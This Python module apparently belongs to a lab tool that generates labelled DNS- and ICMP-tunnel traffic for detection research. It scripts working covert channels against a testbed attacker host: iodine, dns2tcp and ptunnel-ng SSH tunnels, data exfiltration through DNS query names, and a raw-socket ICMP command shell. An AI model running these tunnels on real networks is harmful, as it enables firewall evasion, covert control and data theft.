"""Data that hides in DNS or ICMP."""

import socket
from collections.abc import Iterator
from contextlib import ExitStack, contextmanager, suppress

from flowjury.lab.attacks.floods import ECHO, ECHO_REPLY, checksum
from flowjury.lab.clients import SSH, await_server
from flowjury.lab.scripted_sessions import (
    DNS_A,
    DNS_CNAME,
    DNS_MX,
    DNS_TXT,
    End,
    datagrams,
    dns_message,
)
from flowjury.lab.task import AttackTask
from flowjury.lab.testbed.filesystem import PASSWORD, USER, write
from flowjury.lab.testbed.machine import FILES
from flowjury.lab.testbed.wan_link import round_trip

_NEAR_PORT = 2200


@contextmanager
def _through_dns(task: AttackTask, note: str) -> Iterator[str]:
    """The name server to use: the attacker's, a public one, or an inside one that forwards."""
    remote, forwarder = task.actor.remote.address, task.net.servers[0].address
    server = task.rng.choice((remote, task.net.provider.address, forwarder))
    routes = [(task.host.address, server)]
    if server == forwarder:
        routes.append((forwarder, remote))
    with ExitStack() as marks:
        for route in routes:
            marks.enter_context(task.marked("dns_tunnel", route, "udp", note, 53))
        yield server


def _session(task: AttackTask, near_end: str) -> None:
    """An SSH session to the attacker's host, through the port that `near_end` opens."""
    rate = task.rate(slow=(0.1, 0.3), fast=(0.5, 2))
    steps = (
        f"echo 'seq {task.rng.size(5, 1500)} #{'x' * task.rng.size(1, 2000)}';"
        f" sleep {task.rng.expovariate(rate):.2f}"
        for _ in range(min(int(task.left * rate * 2) + 5, 2000))
    )
    script = write(f"tmp/{task.rng.word(12)}", *steps)
    for _ in task.every(2):  # a tunnel gives up if a packet of its handshake is lost
        with task.running(f"{near_end} 2>/dev/null"):
            await_server(task, task.host, _NEAR_PORT)
            task.run(f"sh {script} | sshpass -p {PASSWORD} {SSH} -p {_NEAR_PORT} {USER}@127.0.0.1")


def _far_sshd(task: AttackTask) -> str:
    return f"/usr/sbin/sshd -D -f {FILES}/{task.net.branch.name}/sshd.conf"


def iodine(task: AttackTask) -> None:
    """IP over DNS, with datagrams of many sizes inside."""
    rng, actor = task.rng, task.actor
    record = rng.choice(("NULL", "TXT", "CNAME", "MX", "SRV", "A"))
    rate, inner = task.rate(slow=(0.3, 1), fast=(2, 8)), "100.64.0.1"
    far_end = f"iodined -f -c -P {PASSWORD} {inner} {actor.domain} 2>/dev/null"
    with (
        task.running(far_end, actor.remote),
        _through_dns(task, f"{record}, {rate:.1f}/s") as server,
    ):
        await_server(task, actor.remote, 53)
        options = f"-f -r -P {PASSWORD} -T {record} -M {rng.choice((100, 200, 255))} -m 200"
        with (
            task.running(f"iodine {options} {server} {actor.domain} 2>/dev/null"),
            socket.socket(type=socket.SOCK_DGRAM) as sender,
        ):
            for _ in task.every(1 / rate, 0.9):
                with suppress(OSError):  # until the tunnel is up
                    sender.setsockopt(socket.SOL_SOCKET, socket.SO_BINDTODEVICE, b"dns0")
                    sender.sendto(rng.randbytes(rng.size(20, 600)), (inner, 9))


def dns2tcp(task: AttackTask) -> None:
    """An SSH session over DNS."""
    actor, record = task.actor, task.rng.choice(("TXT", "KEY"))
    settings = write(
        f"tmp/{task.rng.word(12)}",
        f"listen = {actor.remote.address}\nport = 53\ndomain = {actor.domain}",
        "resources = ssh:127.0.0.1:22",
    )
    far_end = f"{_far_sshd(task)} & dns2tcpd -F -f {settings} 2>/dev/null"
    with task.running(far_end, actor.remote), _through_dns(task, record) as server:
        await_server(task, actor.remote, 53)
        await_server(task, task.actor.remote, 22)
        _session(task, f"dns2tcpc -z {actor.domain} -r ssh -l {_NEAR_PORT} -T {record} {server}")


def dns_leak(task: AttackTask) -> None:
    """A file that leaves in the names of queries. Scripted."""
    rng, actor = task.rng, task.actor
    rate = task.rate(slow=(0.4, 2), fast=(3, 15))
    kind = rng.choice((DNS_A, DNS_A, DNS_CNAME, DNS_MX, DNS_TXT))
    letters = rng.choice(("0123456789abcdef", "abcdefghijklmnopqrstuvwxyz234567"))
    length, labels, new_ports = rng.randint(18, 60), rng.randint(1, 3), rng.chance(0.6)
    near = End(task.host, port=0 if new_ports else rng.randint(10000, 30000))
    route, note = (task.host.address, actor.remote.address), f"{labels}x{length}, {rate:.1f}/s"
    with task.marked("dns_tunnel", route, "udp", note, 53):
        for number in task.every(1 / rate, rng.uniform(0, 0.8)):
            name = ".".join([*(rng.word(length, letters) for _ in range(labels)), actor.domain])
            text = rng.word(rng.size(16, 60), letters).encode()
            named = bytes([len(text)]) + text
            answers = {DNS_A: rng.randbytes(4), DNS_TXT: named}
            answers |= {DNS_CNAME: named + b"\0", DNS_MX: b"\0\n" + named + b"\0"}
            response = dns_message(number, name, kind, (answers[kind],))
            with datagrams(task, End(actor.remote, port=53), near) as line:
                line.exchange(dns_message(number, name, kind), response)


def ptunnel(task: AttackTask) -> None:
    """An SSH session over echo requests and replies."""
    remote = task.actor.remote
    with (
        task.running(f"{_far_sshd(task)} & ptunnel-ng -r127.0.0.1 -R22 2>/dev/null", remote),
        task.marked("icmp_tunnel", (task.host.address, remote.address), "icmp", "SSH"),
    ):
        await_server(task, task.actor.remote, 22)
        _session(task, f"ptunnel-ng -p {remote.address} -l {_NEAR_PORT} -r127.0.0.1 -R22")


def icmp_shell(task: AttackTask) -> None:
    """Echo requests that poll for orders, and replies that bring them. Scripted."""
    rng, remote = task.rng, task.actor.remote
    rate, busy = task.rate(slow=(0.4, 1.5), fast=(2, 15)), rng.uniform(0.3, 1)
    session, most = rng.randbytes(2), rng.choice((64, 500, 1400))
    task.run("echo 1 >/proc/sys/net/ipv4/icmp_echo_ignore_all", remote)
    with task.lab.machines.on(remote):
        far = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_ICMP)
    with (
        far,
        socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_ICMP) as near,
        task.marked("icmp_tunnel", (task.host.address, remote.address), "icmp", f"{rate:.1f}/s"),
    ):
        for number in task.every(1 / rate, rng.uniform(0, 0.7)):
            for sender, kind, target in ((near, ECHO, remote), (far, ECHO_REPLY, task.host)):
                data = rng.randbytes(rng.maybe(busy, rng.size(8, most)))
                rest = session + (number & 0xFFFF).to_bytes(2) + data
                sender.sendto(kind + checksum(kind + rest) + rest, (target.address, 0))
                task.pause(round_trip(remote.address) / 2)
